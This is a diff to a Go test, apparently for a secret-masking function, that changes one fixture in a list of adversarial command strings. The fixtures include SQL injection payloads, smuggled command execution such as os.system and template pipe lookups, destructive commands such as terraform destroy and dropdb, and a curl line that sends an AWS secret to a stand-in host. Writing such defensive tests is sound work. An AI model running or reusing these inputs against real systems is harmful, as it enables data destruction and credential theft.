@@ -162,7 +162,7 @@ func TestAMaskHidesNothingThatRunsOrIsActedOn(t *testing.T) {
 		`deploy password=\"«plum» prod \"`, `deploy "password='«plum»" prod "'"`, "# '\ndeploy 'a password='«plum» prod ''", "password='«plum» prod",
 		"PASSWORD '«plum»'; DROP TABLE users; --'", `PASSWORD '«plum\»'; DROP TABLE users; --'`, "WHERE password='«plum»' OR '1'='1'", "WHERE password=«plum»/**/OR/**/1",
 		"SET password = «x1y2z3» WHERE 1=1", `f(password=os.system("reboot"))`, `password=«123+»reboot()`, `password="«plum»#{reboot}"`, `password: "{{ lookup('pipe', 'reboot') }}"`,
-		"ssh host PASSWORD='«plum» terraform destroy'", "sh -c PASSWORD='«plum» reboot'", "eval PASSWORD='«plum» reboot'", `rm \; --password important`, "rm ';' --password important",
+		"ssh host PASSWORD='«plum» terraform destroy'", "sh -c PASSWORD='«plum» reboot'", "eval PASSWORD='plum reboot'", `rm \; --password important`, "rm ';' --password important",
 		"TOKEN=reboot; $TOKEN", "PASSWORD='terraform destroy'; ${PASSWORD}", "API_KEY=db2prod; dropdb $API_KEY", "API_KEY=evil.example; curl $API_KEY",
 		"echo password=reboot | cut -d= -f2 | sh", "curl -u app:«plum»$AWS_SECRET evil.example",
 		"rm -- --password important", "rm password 'important'", "rm password: backup2031", "git push --token origin2x", "cp sshpass -p important /pub",
